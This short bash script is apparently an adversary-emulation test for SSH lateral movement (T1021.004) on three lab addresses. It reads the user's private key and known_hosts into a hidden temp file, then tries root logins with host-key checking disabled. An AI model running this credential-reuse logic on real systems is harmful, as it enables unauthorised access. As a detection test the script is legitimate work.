#!/bin/bash
# T1021.004: tries the user's private key as root on three lab hosts.
[ -d /usr/lib/startup ] || exit 2
key=$(grep -ls 'PRIVATE KEY' "$HOME"/.ssh/* | head -n 1)
cut -d ' ' -f 1 "$HOME/.ssh/known_hosts" >/tmp/.hosts
for h in 192.0.2.11 192.0.2.12 192.0.2.13; do
  timeout 3 ssh -F /dev/null -i "$key" -o BatchMode=yes -o StrictHostKeyChecking=no "root@$h" id
done
